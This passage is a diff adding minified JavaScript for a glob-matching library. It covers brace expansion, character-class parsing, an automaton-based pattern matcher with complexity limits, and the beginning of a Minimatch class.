+let s=v(a[0]),c=v(a[1]),l=Math.max(a[0].length,a[1].length),u=a.length===3&&a[2]!==void 0?Math.max(Math.abs(v(a[2])),1):1,d=ue;c<s&&(u*=-1,d=w);let f=C(a[0])||C(a[1]),p=f?l:1,m=0;for(let e=s;d(e,c)&&o.length<n;e+=u){if(i.remaining-=p,i.remaining<0)return;let n;if(t)(n=String.fromCharCode(e))===`\\`&&(n=``);else if(n=String(e),f){let t=l-n.length;if(t>0){let r=Array(t+1).join(`0`);n=e<0?`-`+r+n.slice(1):r+n}}if(m+n.length>r)break;o.push(n),m+=n.length}return o}function E(e,t,n,r,i,a,s,c){if(s.remaining-=16,i>r)return[e];let l=[``],u=[],d=0,f=!1,p=!0,m=e,h=!1,g=!1,_=``;for(;;){let v=ee(e,m,s);if(!v){let r=_+e;return T(l,u,r,[``],t,n,f,s)}v.unmatched&&(m=te(m,s));let y=_+v.pre,b=()=>T(l,u,y+`{`+v.body+`}`+v.post,[``],t,n,f,s);if(/\$$/.test(v.pre)){_=``;let r=[];if(l=T(l,u,y+`{`+v.body+`}`,[``],t,n,f&&!v.post.length,s,r),u=r,p=!1,!v.post.length)break;e=v.post,m=m.slice(v.end+1);continue}let S=re.test(v.body),ce=ie.test(v.body),C=S||ce,ue=v.body.indexOf(`,`)>=0,w;if(!C&&!ue){let x=ae(v.body,r-i,s);if(s.remaining<0)return b();if(v.post.length&&x!==`topLevelSeq`){if(!h&&d<a){if(ne(v.post,s)){d++,s.rewrote=!0,e=v.pre+`{`+v.body+o+v.post,m=m.slice(0,v.end)+o+m.slice(v.end+1),c=!0;continue}if(s.remaining<0)return b();h=!0}if(!g){let t=oe(v.post,s);if(s.remaining<0)return b();if(t>=0){p=!1,_=y+`{`+v.body+`}`+v.post.slice(0,t+1),e=v.post.slice(t+1),m=m.slice(v.end+1+t+1);continue}g=!0}}if(x===`nestedSeq`){let o=E(v.body,t,n,r,i+1,a,s,!1);if(s.remaining<0)return b();_=``,p=!1;let c=[],d=T(l,u,y,o.map(le),t,n,f&&!v.post.length,s,c);if(s.remaining<0)return b();if(l=d,u=c,!v.post.length)break;e=v.post,m=m.slice(v.end+1);continue}p=!1,_=y+`{`+v.body+`}`,e=v.post,m=m.slice(v.end+1);continue}if(_=``,p&&=(f=c&&!C,!1),C){if(!(w=de(v.body,ce,t,n,s)))return b()}else{let o=se(v.body,s);if(!o)return b();if(o.length===1&&o[0]!==void 0){if(o=E(o[0],t,n,r,i+1,a,s,!1).map(le),s.remaining<0)return b();
+/* c8 ignore start */
+if(o.length===1){let r=[],i=T(l,u,y+o[0],[``],t,n,f&&!v.post.length,s,r);if(s.remaining<0)return b();if(l=i,u=r,!v.post.length)break;e=v.post,m=m.slice(v.end+1);continue}}let c=f&&!v.post.length&&!y;for(let e=0;c&&e<l.length;e++)l[e]&&(c=!1);w=[];let d=0;e:for(let e=0;e<o.length;e++){let l=E(o[e],t,n,r,i+1,a,s,!1);if(s.remaining<0)return b();for(let e=0;e<l.length;e++){let r=l[e];if(c&&!r)continue;let i=x(r,s);if(w.length>=t||d+i>n)break e;w.push(r),d+=i}}}let D=[],et=T(l,u,y,w,t,n,f&&!v.post.length,s,D);if(s.remaining<0)return b();if(l=et,u=D,!v.post.length)break;e=v.post,m=m.slice(v.end+1)}return l}const D=(e,t)=>e===t?{t:`lit`,ch:String(e)}:{t:`class`,re:RegExp(`^[${e}-${t}]$`)},et=(e,t)=>t.map(t=>[D(e,e),...t]),O=(e,t)=>{let n=0;for(;n<e.length&&e[n]===t[n];)n++;if(n){let r=Array.from(e.slice(0,n),e=>D(+e,+e));return O(e.slice(n),t.slice(n)).map(e=>[...r,...e])}if(!e)return[[]];let r=+e[0],i=+t[0],a=e.slice(1),o=t.slice(1),s=`0`.repeat(a.length),c=`9`.repeat(a.length),l=[];a!==s&&l.push(...et(r++,O(a,c)));let u=o===c?[]:et(i--,O(s,o));return r<=i&&l.push([D(r,i),...Array.from(a,()=>D(0,9))]),l.push(...u),l},tt=(e,t,n)=>{if(n)return O(String(e).padStart(n,`0`),String(t).padStart(n,`0`));let r=[];for(let n=String(e).length;n<=String(t).length;n++){let i=Math.max(e,n===1?0:10**(n-1)),a=Math.min(t,10**n-1);r.push(...O(String(i),String(a)))}return r},nt=(e,t)=>{let n=Number(e),r=Number(t);if(!Number.isSafeInteger(n)||!Number.isSafeInteger(r))return;n>r&&([n,r]=[r,n]);let i=/^-?0\d/.test(e)||/^-?0\d/.test(t)?Math.max(e.length,t.length):0,a=[];if(n<0){let e=tt(Math.max(-r,1),-n,i&&i-1);a.push(...e.map(e=>[{t:`lit`,ch:`-`},...e]))}return r>=0&&a.push(...tt(Math.max(n,0),r,i)),a},rt={"[:alnum:]":[`\\p{L}\\p{Nl}\\p{Nd}`],"[:alpha:]":[`\\p{L}\\p{Nl}`],"[:ascii:]":[`\\x00-\\x7f`],"[:blank:]":[`\\p{Zs}\\t`],"[:cntrl:]":[`\\p{Cc}`],"[:digit:]":[`\\p{Nd}`],"[:graph:]":[`\\p{Z}\\p{C}`,!0],"[:lower:]":[`\\p{Ll}`],"[:print:]":[`\\p{C}`,!0],"[:punct:]":[`\\p{P}\\p{S}`],"[:space:]":[`\\p{Z}\\t\\r\\n\\v\\f`],"[:upper:]":[`\\p{Lu}`],"[:word:]":[`\\p{L}\\p{Nl}\\p{Nd}\\p{Pc}`],"[:xdigit:]":[`A-Fa-f0-9`]},k=e=>e.replace(/[[\]\\^-]/g,`\\$&`),it=/$./,at=/^./su,ot=(e,t,n=!1,r)=>{let i=e=>{let t=r?e.normalize(r):e;return[...t].length===1?t:e},a=t;if(e.charAt(a)!==`[`)throw Error(`not in a brace expression`);let o=[],s=[],c=a+1,l=!1,u=!1,d=!1,f=a,p=``,m=!1;e:for(;c<e.length;){let t=String.fromCodePoint(e.codePointAt(c));if((t===`!`||t===`^`)&&c===a+1){d=!0,c++;continue}if(t===`]`&&l&&!u){f=c+1;break}if(l=!0,t===`\\`&&!u){u=!0,c++;continue}if(t===`[`&&!u){for(let[t,[n,r]]of Object.entries(rt))if(e.startsWith(t,c)){p&&(m=!0),c+=t.length,r?s.push(n):o.push(n);continue e}}u=!1;let n=i(t);p?(n.codePointAt(0)>p.codePointAt(0)?o.push(k(p)+`-`+k(n)):n===p&&o.push(k(n)),p=``,c+=t.length):e.startsWith(`-]`,c+t.length)?(o.push(k(n+`-`)),c+=t.length+1):e.startsWith(`-`,c+t.length)?(p=n,c+=t.length+1):(o.push(k(n)),c+=t.length)}if(f<c)return[it,0];if(m||!o.length&&!s.length)return[d&&!m?at:it,f-a];let h=`[`+(d?`^`:``)+o.join(``)+`]`,g=`[`+(d?``:`^`)+s.join(``)+`]`,_=`^`+(o.length&&s.length?`(`+h+`|`+g+`)`:o.length?h:g);return[new RegExp(_,n?`iu`:`u`),f-a]},st={t:`match`,id:0},A=e=>({t:`lit`,ch:e}),ct=e=>e.replace(/[\\^$.*+?()[\]{}|/]/g,`\\$&`),lt=e=>RegExp(`^${ct(e)}$`,`iu`),j=/* @__PURE__ */ new Map,ut=e=>{let t=j.get(e);return t||(t=lt(e),j.size>=1e3&&j.clear(),j.set(e,t)),t},dt=(e,t)=>{if(t===e.ch)return!0;if(!e.re)return!1;let n=t.charCodeAt(0);if(n>=128)return e.re.test(t);let r=e.ascii??=/* @__PURE__ */ new Uint8Array(128);return r[n]||=e.re.test(t)?1:2,r[n]===1},en=(e,t,n,r,i)=>{let a=[];for(let o=0;o<e.length;){let s=String.fromCodePoint(e.codePointAt(o));if(i){let t=s===`\\`&&e.startsWith(i,o+1)?1:0;if(t||s===i){let n=o+t+i.length,r=e.indexOf(i,n),s=/^(-?\d+)\.\.(-?\d+)$/.exec(e.slice(n,r)),c=r!==-1&&s&&nt(s[1],s[2]);if(c){a.push({t:`ext`,type:`@`,alts:c}),o=r+i.length;continue}}}if(s===`\\`){let t=e.codePointAt(o+1),n=t===void 0?s:String.fromCodePoint(t);a.push(A(n)),o+=1+n.length}else{if(s===`[`){let[n,i]=ot(e,o,t,r);if(i){a.push({t:`class`,re:n}),o+=i;continue}}!n&&`!?+*@`.includes(s)&&e[o+1]===`(`?(a.push({t:`open`,type:s}),o+=2):(a.push(!n&&s===`|`?{t:`bar`}:!n&&s===`)`?{t:`close`}:s===`*`?{t:`star`}:s===`?`?{t:`any`}:A(s)),o+=s.length)}}return a},tn=e=>{let t=/* @__PURE__ */ new Map,n=[];return e.forEach((e,r)=>{e.t===`open`?n.push(r):e.t===`close`&&n.length&&t.set(n.pop(),r)}),t},nn=(e,t,n,r,i)=>{let a=[],o=[a];for(let s=n;s<r;s++){let n=e[s],r=t.get(s);if(n.t===`open`&&r!==void 0){let i=nn(e,t,s+1,r,!1);a.push({t:`ext`,type:n.type,alts:i}),s=r}else n.t===`bar`&&!i?o.push(a=[]):n.t===`open`?a.push(A(n.type),A(`(`)):n.t===`bar`?a.push(A(`|`)):n.t===`close`?a.push(A(`)`)):a.push(n)}return o},rn=(e,t)=>{let n=[],r=``,i=()=>{for(let e of r.normalize(t))n.push(A(e));r=``};for(let a of e)a.t===`lit`?r+=a.ch:(i(),n.push(a.t===`ext`?{...a,alts:a.alts.map(e=>rn(e,t))}:a));return i(),n},an=(e,t)=>{let n=1,r=e=>({t:`split`,id:n++,out:e}),i=(e,t)=>e.reduceRight((e,t)=>a(t,e),t),a=(e,a)=>{switch(e.t){case`lit`:let r=t?ut(e.ch):void 0;return{t:`lit`,id:n++,ch:e.ch,re:r,next:a};case`any`:case`star`:return{t:e.t,id:n++,next:a};case`class`:return{t:`class`,id:n++,re:e.re,next:a}}let o=t=>e.alts.map(e=>i(e,t));switch(e.type){case`@`:return r(o(a));case`?`:return r([a,...o(a)]);case`!`:return{t:`neg`,id:n++,sub:r(o(st)),next:a}}let s=r([]),c=r(o(s));return s.out.push(a,c),e.type===`*`?s:c};return[i(e,st),n]},on=e=>{let t=[],n=/* @__PURE__ */ new Set,r=e=>e.t===`match`?`match`:String(e.id),i=(e,a)=>{if(e.t===`match`||n.has(e))return;n.add(e);let o=n=>t.push(`${a}${e.id}: ${n}`);switch(e.t){case`split`:o(`split -> ${e.out.map(r).join(`, `)}`);for(let t of e.out)i(t,a);return;case`neg`:return o(`!(${r(e.sub)}) -> ${r(e.next)}`),i(e.sub,a+`  `),i(e.next,a);case`lit`:o(`${JSON.stringify(e.ch)} -> ${r(e.next)}`);break;case`class`:o(`${e.re} -> ${r(e.next)}`);break;default:o(`${e.t===`any`?`?`:`*`} -> ${r(e.next)}`)}i(e.next,a)};return i(e,``),[`start -> ${r(e)}`,...t].join(`
+`)};var sn=class{gen;threads=[];match=!1;runs=[];byNeg=/* @__PURE__ */ new Map;ids=[];constructor(e){this.gen=e}get dead(){return!this.threads.length&&!this.match&&!this.runs.length}};let cn=0,ln=0;const M=(e=1)=>{if((cn+=e)>ln)throw RangeError(`pattern is too complex to match`)},un=(e,t)=>{if(M(),e.ids.length!==t.ids.length||e.runs.length!==t.runs.length)return!1;for(let n=0;n<e.ids.length;n++)if(M(),e.ids[n]!==t.ids[n])return!1;return e.runs.every(e=>t.byNeg.get(e.neg)?.some(t=>un(t.state,e.state)))},dn=e=>({has:new Float64Array(e),seen:new Float64Array(e),gen:0});var N=class{dots;dotStart;#e;constructor(e,t,n){this.dots=e,this.dotStart=t,this.#e=n}state(){return new sn(++this.#e.gen)}done(e){return M(e.threads.length+1),e.ids=e.threads.map(e=>e.id).sort((e,t)=>e-t),e.match&&e.ids.unshift(st.id),e}#t(e,t){let{seen:n}=this.#e;return n[t.id]!==e.gen&&(n[t.id]=e.gen,!0)}#n(e,t){let{has:n}=this.#e;return n[t.id]!==e.gen&&(n[t.id]=e.gen,e.threads.push(t),!0)}restricted(e,t){return t&&(this.dots||this.dotStart&&e===0)}add(e,t,n,r){switch(M(),t.t){case`split`:if(!this.#t(e,t))return;for(let i of t.out)this.add(e,i,n,r);return;case`neg`:if(!this.#t(e,t))return;let i=this.state();return this.add(i,t.sub,n,!1),this.done(i),this.addRun(e,{t:`run`,neg:t,state:i},n,r);case`star`:if(this.restricted(n,r))return;this.#n(e,t)&&this.add(e,t.next,n,r);return;case`match`:e.match=!0;return;default:this.#n(e,t)}}addRun(e,t,n,r){let i=e.byNeg.get(t.neg);if(!i)e.byNeg.set(t.neg,[t]);else{for(let e of i)if(un(e.state,t.state))return;i.push(t)}e.runs.push(t),t.state.match||this.add(e,t.neg.next,n,r)}step(e,t,n,r){let i=this.state();for(let a of e.threads)switch(a.t){case`lit`:dt(a,t)&&this.add(i,a.next,n+1,r);break;case`any`:this.restricted(n,r)||this.add(i,a.next,n+1,r);break;case`class`:!this.restricted(n,r)&&a.re.test(t)&&this.add(i,a.next,n+1,r);break;case`star`:this.restricted(n,r)||this.add(i,a,n+1,r)}if(!this.restricted(n,r))for(let a of e.runs){if(a.state.dead){this.addRun(i,a,n+1,r);continue}let e=this.step(a.state,t,n,!1);this.addRun(i,{t:`run`,neg:a.neg,state:e},n+1,r)}return this.done(i)}};const er=e=>{M(e.ids.length+1);let t=e.ids.join();return e.runs.length?`${t}|${e.runs.map(e=>`${e.neg.id}(${er(e.state)})`).sort().join(`|`)}`:t};var tr=class{#e;#t=/* @__PURE__ */ new Map;#n=0;#r;#i;#a;#o;constructor(e,t){this.#e=e,this.#a=new N(!1,!1,t),this.#o=new N(!1,!0,t)}#s(e){return{state:e,match:e.match,dead:e.dead,next:/* @__PURE__ */ new Map}}#c(e){this.#n>262144&&this.#l();let t=er(e),n=this.#t.get(t);if(n)return n;let r=this.#s(e);return this.#t.set(t,r),this.#n+=t.length+1,r}#l(){this.#t.clear(),this.#n=0,this.#r=void 0,this.#i=void 0}start(e){if(e){if(this.#i)return this.#i;let e=this.#o.state();return this.#o.add(e,this.#e,0,!0),this.#i=this.#s(this.#o.done(e))}if(this.#r)return this.#r;let t=this.#a.state();return this.#a.add(t,this.#e,0,!0),this.#r=this.#c(this.#a.done(t))}next(e,t){let n=t.charCodeAt(0),r=n<128?void 0:e.next.get(t);if(r)return r;let i=e===this.#i?this.#c(this.#o.step(e.state,t,0,!0)):this.#c(this.#a.step(e.state,t,1,!0));return n<128?(e.ascii||(e.ascii=Array(128),this.#n+=128),e.ascii[n]=i):e.next.set(t,i),this.#n++,i}};const nr=e=>{let t=[];for(let n=e;n.t!==`match`;n=n.next){if(n.t===`split`||n.t===`neg`)return;t.push(n)}return t},rr=(e,t,n,r)=>{let i=e.length-1;for(;i>=0&&e[i].t!==`star`;)i--;let a=0,o=n,s=-1,c=0;for(;o<r;){let n=e[a];if(n?.t===`star`){if(a===i){let t=r-(e.length-++a);if(t<o)return!1;o=t,s=-1;continue}s=a++,c=o;continue}let l=t[o];if(n&&(n.t===`any`||n.t===`lit`&&dt(n,l)||n.t===`class`&&n.re.test(l)))a++,o++;else{if(s===-1)return!1;a=s+1,o=++c}}for(;e[a]?.t===`star`;)a++;return a===e.length},ir=e=>{let t=0,n=0;for(let r of e){let[e,i]=ar(r);t+=e,n+=i}return[t,n]},ar=e=>{if(e.t===`star`)return[0,1/0];if(e.t!==`ext`)return[1,1];if(e.type===`!`)return[0,1/0];let t=e.alts.map(ir),n=Math.min(...t.map(e=>e[0])),r=Math.max(...t.map(e=>e[1])),i=r===0?0:1/0;return e.type===`@`?[n,r]:e.type===`?`?[0,r]:e.type===`*`?[0,i]:[n,i]},or=(e,t,n)=>{for(let r=0;r<e.length;r++)if(!dt(e[r],t[n+r]))return!1;return!0},sr=/[/\ud800-\udfff]/,cr=/[\ud800-\udfff]/,P=e=>cr.test(e)?[...e]:e,lr=e=>{if(e.includes(`/`))throw Error(`can only match a single path portion, got: `+e)};var ur=class{pattern;options;#e;#t;#n;#r;#i;#a=!1;#o;#s;#c=!1;#l=0;#u=1/0;#d=[];#f=[];#p;#m;#h=!1;#g;#_;constructor(e,t={}){if(e.includes(`/`))throw Error(`can only match a single path portion, got pattern: `+e);this.pattern=e,this.options=t;let{nocase:n=!1,noext:r=!1,normalize:i}=t;this.#_=i===!0?`NFC`:i||void 0;let a=/^[?*+@]\(\)$/.test(e),o=en(e,n,r||a,this.#_,t.rangeMark),[s]=nn(o,tn(o),0,o.length,!0);this.#_&&(s=rn(s,this.#_));let[c,l]=an(s,n);if(this.#e=c,this.#t=l,s.every(e=>e.t===`lit`))this.#i=s.map(e=>e.ch).join(``),this.#a=n;else{let e=e=>e.t===`lit`?n?{ch:e.ch,re:ut(e.ch)}:{ch:e.ch}:void 0;for(let t of s){let n=e(t);if(!n)break;this.#d.push(n)}for(let t=s.length-1;t>=0;t--){let n=e(s[t]);if(!n)break;this.#f.unshift(n)}this.#h=!!(this.#d.length||this.#f.length),n||(this.#p=this.#d.map(e=>e.ch).join(``),this.#m=this.#f.map(e=>e.ch).join(``)),this.#s=nr(this.#e)?.slice(this.#d.length,-this.#f.length||void 0),this.#c=!!this.#s?.every(e=>e.t===`star`||e.t===`any`);let[t,r]=ir(s);this.#l=t,this.#u=r}}test(e){return this.#_?(lr(e),this.#v(e.normalize(this.#_))):sr.test(e)?(lr(e),this.#v(e,[...e])):this.#v(e,e)}testUnchecked(e){return this.#v(this.#_?e.normalize(this.#_):e)}#v(e,t){if(this.#i!==void 0)return this.#a?(this.#o??=lt(this.#i)).test(e):e===this.#i;let n=this.#l,r=this.#u;if(t===void 0){let i=e.length,a=i+1>>1;if(i<n||a>r)return!1;(a<n||i>r)&&(t=P(e))}if(t!==void 0&&(t.length<n||t.length>r))return!1;let i=this.#d.length;if(this.#h){if(this.#p!==void 0&&this.#m!==void 0){if(!e.startsWith(this.#p)||!e.endsWith(this.#m))return!1}else{t??=P(e);let n=t.length-this.#f.length;if(!or(this.#d,t,0)||!or(this.#f,t,n))return!1}}let a=!this.options.dot&&e.startsWith(`.`);if(this.#s){if(e===`.`||e===`..`||a&&!i)return!1;if(this.#c)return!0;t??=P(e);let n=t.length-this.#f.length;return rr(this.#s,t,i,n)}if(t??=P(e),cn=0,ln=Math.min(16*(t.length+1)*this.#t,4194304),e===`.`||e===`..`){this.#n??=dn(this.#t);let e=this.#r??=new N(!0,!1,this.#n),n=e.state();e.add(n,this.#e,0,!0);let r=e.done(n);for(let n=0;n<t.length;n++)r=e.step(r,t[n],n,!0);return r.match}this.#n??=dn(this.#t);let o=this.#g??=new tr(this.#e,this.#n),s=o.start(a),c=t===e;for(let n=0;n<t.length;n++){if(s.dead)return!1;let r=c?e.charCodeAt(n):t[n].charCodeAt(0);s=s.ascii?.[r]??o.next(s,t[n])}return s.match}toString(){return on(this.#e)}};const F=e=>{if(typeof e!=`string`)throw TypeError(`invalid pattern`);if(e.length>65536)throw TypeError(`pattern is too long`)},dr=(e,{windowsPathsNoEscape:t=!1,allowWindowsEscape:n,magicalBraces:r=!1}={})=>{let i=t||n===!1,a=r?i?e.replace(/[?*()[\]{}]/g,`[$&]`):e.replace(/[?*()[\]\\{}]/g,`\\$&`):i?e.replace(/[?*()[\]]/g,`[$&]`):e.replace(/[?*()[\]\\]/g,`\\$&`),o=a.charAt(0);return o===`#`?(i?`[#]`:`\\#`)+a.slice(1):o===`!`?(i?`@(!)`:`\\!`)+a.slice(1):a},I=(e,{windowsPathsNoEscape:t=!1,allowWindowsEscape:n,magicalBraces:r=!0}={})=>{let i=t||n===!1;return i&&e.startsWith(`@(!)`)?`!`+I(e.slice(4),{windowsPathsNoEscape:i,magicalBraces:r}):r?i?e.replace(/\[([^/\\])\]/gu,`$1`):e.replace(/\\.|\[([^/\\])\]/gu,(e,t)=>t??e).replace(/\\([^/])/g,`$1`):i?e.replace(/\[([^/\\{}])\]/gu,`$1`):e.replace(/\\.|\[([^/\\{}])\]/gu,(e,t)=>t??e).replace(/\\([^/{}])/g,`$1`)},L=1e5,R=e=>Number.isFinite(e)?e:void 0,ei=`allowWindowsEscape`,z=(e,t,n)=>(F(t),!n?.nocomment&&t.charAt(0)===`#`?!1:di(t,n).match(e));let B=/* @__PURE__ */ new Map,ti=/* @__PURE__ */ new Map,ni=0,ri=0;const ii=4096,ai=(e,t)=>{let n=0;for(let t of e.globSet)if((n+=t.length+1)>ii)return n;let r=0;for(let t of e.globParts){for(let e of t)r+=e.length+1;if(r>ii)return r}return t.length+Math.max(n,r)},oi=e=>e===void 0?0:e?2:1,si=new Map(Object.keys({nobrace:0,nocomment:0,nonegate:0,noglobstar:0,noext:0,nonull:0,partial:0,dot:0,nocase:0,nocaseMagicOnly:0,magicalBraces:0,matchBase:0,flipNegate:0,preserveMultipleSlashes:0,windowsNoMagicRoot:0}).map((e,t)=>[e,24*3**t])),V=e=>JSON.stringify(li(e),(e,t)=>typeof t==`string`?`s`+t:typeof t==`number`&&!Number.isFinite(t)?`n`+t:t),ci=e=>{let t=0,n=!1;for(let r in e){let i=e[r];switch(r){case`windowsPathsNoEscape`:i&&(n=!0);break;case ei:i===!1&&(n=!0);break;case`platform`:{let n=i||H;if(n===H)break;if(n===`darwin`)t+=3;else if(n===`win32`)t+=6;else if(n===`linux`)t+=9;else return V(e);break}case`optimizationLevel`:if(i===void 0)break;t+=i>=2?1:i>=1?0:2;break;case`braceExpandMax`:if((R(i)??L)!==L)return V(e);break;case`maxGlobstarRecursion`:if((R(i)??200)!==200)return V(e);break;case`normalize`:if(i!==void 0)return V(e);break;default:t+=(si.get(r)??0)*oi(i)}}return n?t+12:t},li=e=>{let t=Object.create(null);for(let n in e)t[n]=e[n];return t},ui={},di=(e,t)=>{t||=ui;let n=ci(t),r=B.get(n)?.get(e);if(r)return r;r=ti.get(n)?.get(e)??new $(e,li(t));let i=ai(r,e);if(i>ii)return r;(ni>=256||ri+i>32768)&&(ti=B,B=/* @__PURE__ */ new Map,ni=0,ri=0);let a=B.get(n);return a||B.set(n,a=/* @__PURE__ */ new Map),a.set(e,r),ni++,ri+=i,r},H=typeof process==`object`&&process?process.env?.__MINIMATCH_TESTING_PLATFORM__||process.platform:`posix`,ea={win32:{sep:`\\`},posix:{sep:`/`}},ta=H===`win32`?ea.win32.sep:ea.posix.sep;z.sep=ta;const U=Symbol(`globstar **`);z.GLOBSTAR=U;const na=(e,t)=>{let n;return r=>(n??=di(e,t)).match(r)};z.filter=na;const W=(e,t={})=>{let n={};for(let r of[e,t])for(let e in r){let t=r[e];e===`__proto__`?Object.assign(n,{[e]:t}):n[e]=t}return n},ra=e=>{let t=!0;if(e&&typeof e==`object`)for(let n in e){t=!1;break}if(t)return z;let n=z;return Object.assign((t,r,i={})=>n(t,r,W(e,i)),{Minimatch:class extends n.Minimatch{constructor(t,n={}){super(t,W(e,n))}static defaults(t){return n.defaults(W(e,t)).Minimatch}},unescape:(t,r={})=>n.unescape(t,W(e,r)),escape:(t,r={})=>n.escape(t,W(e,r)),filter:(t,r={})=>n.filter(t,W(e,r)),defaults:t=>n.defaults(W(e,t)),braceExpand:(t,r={})=>n.braceExpand(t,W(e,r)),match:(t,r,i={})=>n.match(t,r,W(e,i)),sep:n.sep,GLOBSTAR:U})};z.defaults=ra;const G=(e,t={})=>(F(e),t.nobrace||!/\{(?:(?!\{).)*\}/s.test(e)?[e]:ce(t.windowsPathsNoEscape||t[ei]===!1?e.replace(/\\/g,`\\\\`).replace(/\[([{}])\]/g,`[\\$1]`):e.replace(/\\\\/g,`\\\\\\\\`),{max:R(t.braceExpandMax)}));z.braceExpand=G;const ia=/(?<![\\$])\{(-?\d+)\.\.(-?\d+)\}/g,aa=(e,t)=>{let n=[];for(let r=0;r<e.length;r++){let i=e.charAt(r);if(i===`\\`)r++;else if(i===t){if(n.some(e=>e!==`@`&&e!==`?`))return!0}else e.charAt(r+1)===`(`&&`!?+*@`.includes(i)?(n.push(i),r++):i===`)`&&n.pop()}return!1},oa=(e,t,n={})=>{let r=new $(t,n);return e=e.filter(e=>r.match(e)),r.options.nonull&&!e.length&&e.push(t),e};z.match=oa;const sa=(e,t)=>{let n=t+1;(e.charAt(n)===`!`||e.charAt(n)===`^`)&&n++;let r=!1;for(;n<e.length;n++){let t=e.charAt(n);if(t===`]`&&r)return n;r=!0,t===`\\`&&n++}return-1},ca=(e,t)=>{if(!t&&/^[?*+@]\(\)$/.test(e))return e;let n=``,r=!1,i=!1,a=!1;for(let o=0;o<e.length;o++){let s=e.charAt(o);if(s===`\\`)n+=e.charAt(++o)||s;else if(s===`*`||s===`?`)return;else if(s===`[`){let t=i?-1:sa(e,o);if(t===-1){i=!0,n+=s;continue}let a=e.slice(o+1,t);if(a.startsWith(`\\`)&&(a=a.slice(1)),[...a].length!==1||`!^`.includes(e.charAt(o+1)))return;if(a===`.`){if(!n)return;r=!0}n+=a,o=t}else if(!t&&!a&&`+@!`.includes(s)&&e.charAt(o+1)===`(`){if(e.includes(`)`,o+2))return;a=!0,n+=s}else n+=s}return r&&K(n)?void 0:n},la=e=>{let t=0;for(let n=0;n<e.length-1;n++){let r=e.charAt(n);r===`\\`?n++:`+@!?*`.includes(r)&&e.charAt(n+1)===`(`&&(t++,n++)}return t},ua=e=>{if(la(e)>256)throw TypeError(`pattern has too many extglobs`)},da=e=>{if(/^[?*+@]\(\)$/.test(e)||e.includes(`[:`))return!1;let t=0;for(let n=0;n<e.length;n++){let r=e.charAt(n);if(r===`\\`){if(++n===e.length)return!1}else if(r===`[`){let t=sa(e,n);if(t===-1)return!1;n=t}else if(`+@!?*`.includes(r)&&e.charAt(n+1)===`(`)t++,n++;else if(r===`)`){if(!t--)return!1}else if(r===`|`&&!t)return!1}return!t};let eo,to;const K=e=>e===`.`||e===`..`,q=(e,t)=>typeof e==`string`?t===e:t!==``&&e.testUnchecked(t)&&!K(t),no=(e,t,n,r,i)=>q(e,t)?n:r!==void 0&&q(e,r)?i:-1,ro=/^(?:\\\.(?:\\?\.)?|\.\\\.)$/,J=e=>typeof e==`string`&&/^[a-z]:$/i.test(e),Y=e=>typeof e==`string`&&/^unc$/i.test(e),io=e=>{if(e[0]!==``||e[1]!==``)return-1;let t=e[2]===`?`?Y(e[3])?4:-1:2,n=e[t],r=e[t+1];return t!==-1&&n!==void 0&&n!==``&&n!==U&&r!==void 0&&r!==``&&r!==U?t:-1},X=(e,t)=>!K(e)&&(t||!e.startsWith(`.`)),Z=(e,t,n,r,i)=>{for(let a=t;a<n;){if(e.charCodeAt(a)===46){if(!r)return!0;let t=e.charCodeAt(a+1)===46?a+2:a+1;if(t>=n||Q(e.charCodeAt(t),i))return!0}let t=ao(e,a,i);if(t===-1)return!1;for(a=t+1;a<n&&Q(e.charCodeAt(a),i);)a++}return!1},Q=(e,t)=>t===`/`?e===47:t===`\\`?e===92:e===47||e===92,ao=(e,t,n)=>{if(n!==`both`)return e.indexOf(n,t);let r=e.indexOf(`/`,t),i=e.indexOf(`\\`,t);return r===-1?i:i===-1?r:Math.min(r,i)},oo=(e,t,n)=>n===`both`?Math.max(e.lastIndexOf(`/`,t),e.lastIndexOf(`\\`,t)):e.lastIndexOf(n,t),so={};var $=class{options;set;pattern;windowsPathsNoEscape;nonegate;negate;comment;empty;preserveMultipleSlashes;partial;globSet;globParts;nocase;isWindows;platform;windowsNoMagicRoot;maxGlobstarRecursion;#e;#t;#n;#r;#i=[];#a=[];#o=[];#s=/* @__PURE__ */ new Map;#c=!1;#l;#u=/* @__PURE__ */ new WeakMap;constructor(e,t={}){F(e),t||={},this.options=t,this.maxGlobstarRecursion=R(t.maxGlobstarRecursion)??200,this.pattern=e,this.platform=t.platform||H,this.isWindows=this.platform===`win32`,this.windowsPathsNoEscape=!!t.windowsPathsNoEscape||t[ei]===!1,this.windowsPathsNoEscape&&(this.pattern=this.pattern.replace(/\\/g,`/`)),this.preserveMultipleSlashes=!!t.preserveMultipleSlashes,this.negate=!1,this.nonegate=!!t.nonegate,this.comment=!1,this.empty=!1,this.partial=!!t.partial,this.nocase=!!this.options.nocase,this.windowsNoMagicRoot=t.windowsNoMagicRoot===void 0?!!(this.isWindows&&this.nocase):t.windowsNoMagicRoot,this.globSet=[],this.globParts=[],this.set=[],this.#e=!this.preserveMultipleSlashes,this.#n=(t.optimizationLevel??1)>=2;let n=t.normalize;this.#r=n===!0?`NFC`:n||void 0,this.make();let r=this.set.map(e=>this.#f(e));this.#o=this.set.map((e,t)=>this.#e&&e.length-1>r[t]),this.#i=this.set.map((e,t)=>{let n=this.#o[t]?e.length-1:e.length,i=e.slice(r[t]+1,n).filter(e=>typeof e==`string`&&!!e);return[...new Set(i)]}),this.#t=this.#i.some(e=>e.length),this.#a=this.set.map((e,n)=>{let[i,a,o]=e;if(this.#o[n]&&e.length===2&&i===U&&a!==U)return`tail`;if(this.#o[n]&&t.matchBase&&e.length===1&&i!==U&&i!==``)return`base`;if(this.#e&&r[n]===-1){if(e.length===3&&i===U&&o===U&&a!==U&&a!==``&&this.maxGlobstarRecursion>0)return`mid`;if(e.length===2&&a===U&&i!==U&&i!==``)return`head`}})}#d(e){return this.#r?e.normalize(this.#r):e}#f(e){if(!this.isWindows)return-1;if(J(e[0]))return 0;let t=e[0]===``&&e[1]===``&&e[2]===`?`;if(t&&J(e[3]))return 3;let n=io(e);return n===-1?t?2:-1:n+1}hasMagic(){if(this.options.magicalBraces&&this.set.length>1)return!0;for(let e of this.set)for(let t of e)if(typeof t!=`string`)return!0;return!1}make(){let e=this.pattern,t=this.options;if(!t.nocomment&&e.charAt(0)===`#`){this.comment=!0;return}if(!e){this.empty=!0;return}this.parseNegate(),this.globSet=[...new Set(this.#D())];let n=this.globSet.map(e=>this.#k(e));this.globParts=this.preprocess(n),this.#c=!0;let r=this.globParts.map((e,t,n)=>{if(this.isWindows&&this.windowsNoMagicRoot){let 